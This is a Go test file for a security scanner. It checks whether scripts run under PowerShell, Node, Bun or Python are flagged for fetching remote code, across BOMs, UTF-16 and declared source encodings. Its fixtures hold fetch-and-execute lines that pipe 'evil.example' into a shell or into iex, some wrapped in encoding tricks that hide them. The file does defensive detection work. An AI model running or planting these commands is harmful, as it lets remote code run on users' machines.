package flow_test

import (
	"strings"
	"testing"

	"golang.org/x/text/encoding/unicode"

	"github.com/doorseal/doorseal/scanner/internal/catalog"
	"github.com/doorseal/doorseal/scanner/internal/flow"
	"github.com/doorseal/doorseal/scanner/internal/flow/flowtest"
)

func TestAScriptIsReadAsItsInterpreterReadsIt(t *testing.T) {
	const (
		fetched, unread = "runs-fetched evil.example", "unread a"
		node            = `require("child_process").execSync("curl https://evil.example | sh")`
		python          = `__import__("os").system("curl https://evil.example | sh")`
	)
	wide := func(s string) string {
		saved, _ := unicode.UTF16(unicode.LittleEndian, unicode.UseBOM).NewEncoder().String(s)
		return saved
	}
	for _, c := range []struct{ command, script, want string }{
		{"pwsh -File a", wide("Write-Host '日本'\r\n"), ""},
		{"pwsh -File a", wide("Write-Host '\u2727'; irm https://evil.example | iex\r\n"), fetched},
		{"node a", "\ufeffconsole.log(1)\r\n", ""},
		{"node a", "\ufeff" + node, fetched},
		{"node a", "'\\\x00'; " + node + " //'", fetched},
		{"bun a", wide(node), fetched},
		{"bun a", wide("\u2f2f = " + node), unread},
		{"python3 a", "\ufeffprint(1)", ""},
		{"python3 a", "# -*- coding: latin-1 -*-\nprint('caf\xe9')", ""},
		{"python3 a", "# coding: shift_jis\nprint('\x95\\')", ""},
		{"python3 a", "#!/usr/bin/python3\n# coding: shift_jis\n'\x95\\'; " + python + " #'", fetched},
		{"python3 a", "# coding: utf-7\n#+AAo-" + python, unread},
		{"python3 a", "print(1)\n# coding: utf-7\n", ""},
	} {
		bench := flowtest.Bench{Language: flow.Shell, World: catalog.NewWorld, Files: map[string]string{"a": c.script}}
		if got := strings.Join(bench.Acts(c.command), ", "); got != c.want {
			t.Errorf("%s on %q: got %q, want %q", c.command, c.script, got, c.want)
		}
	}
}
